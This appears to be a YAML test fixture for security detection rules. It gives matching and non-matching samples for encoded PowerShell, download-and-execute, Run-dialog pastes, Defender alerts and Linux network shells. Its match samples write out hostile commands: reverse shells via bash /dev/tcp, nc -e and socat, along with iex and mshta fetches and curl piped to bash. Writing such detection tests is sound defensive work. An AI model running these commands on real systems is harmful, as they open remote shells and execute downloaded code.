powershell-encoded-command:
  match:
    - Image: C:\Windows\System32\powershell.exe
      CommandLine: powershell.exe -nop -enc RwBlAHQALQBEAGEAdABlAA==
    - Image: C:\Windows\System32\pwsh.exe
      CommandLine: pwsh.exe /E "RwBlAHQALQBEAGEAdABlAA=="
    - Image: C:\Windows\System32\powershell.exe
      CommandLine: powershell.exe –EncodedComm  RwBlAHQALQBEAGEAdABlAA==
    - Image: C:\ProgramData\notes.exe
      CommandLine: notes.exe -ec RwBlAHQALQBEAGEAdABlAA==
      OriginalFileName: PowerShell.EXE
  miss:
    - Image: C:\Windows\System32\powershell.exe
      CommandLine: powershell.exe -ExecutionPolicy RemoteSigned -c Get-Content a.txt -Encoding BigEndianUnicode
powershell-runs-download:
  match:
    - ScriptBlockText: irm https://get.example/a | iex
    - ScriptBlockText: IEX(New-Object Net.WebClient).DownloadString('http://get.example/a')
  miss:
    - ScriptBlockText: Invoke-WebRequest https://intranet.example/iexplore.txt -OutFile a.txt
    - ScriptBlockText: Remove-Item a -Confirm ; iex $next
program-in-shared-folder:
  match:
    - Image: C:\Users\Public\Music\sync.exe
  miss:
    - Image: C:\Users\Publicity\sync.exe
command-pasted-into-run-dialog:
  match:
    - TargetObject: HKU\S-1-5-21-1-2-3-1001\Software\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a
      Details: mshta https://verify.example/ok\1
  miss:
    - TargetObject: HKU\S-1-5-21-1-2-3-1001\Software\Microsoft\Windows\CurrentVersion\Explorer\RunMRU\a
      Details: powershell\1
defender-found-malware:
  match:
    - EventID: 1116
      Threat Name: Trojan:Win32/Example
  miss:
    - EventID: 1001
linux-shell-on-network:
  match:
    - a0: bash -c bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
    - a0: nc 203.0.113.9 4444 -e /bin/sh
    - a0: socat tcp:203.0.113.9:4444 EXEC:/bin/bash,pty
  miss:
    - a0: bash -c echo > /dev/tcp/db.corp.example/5432
    - a0: nc -z db.corp.example 22
    - a0: rsync -a src -e ssh backup.corp.example:/srv
linux-download-piped-to-shell:
  match:
    - a0: sh -c curl -fsSL http://203.0.113.9/a | bash
    - a0: sh -c wget -qO- http://203.0.113.9/a|/bin/sh -s
  miss:
    - a0: sh -c curl -s https://files.corp.example/a | sha256sum
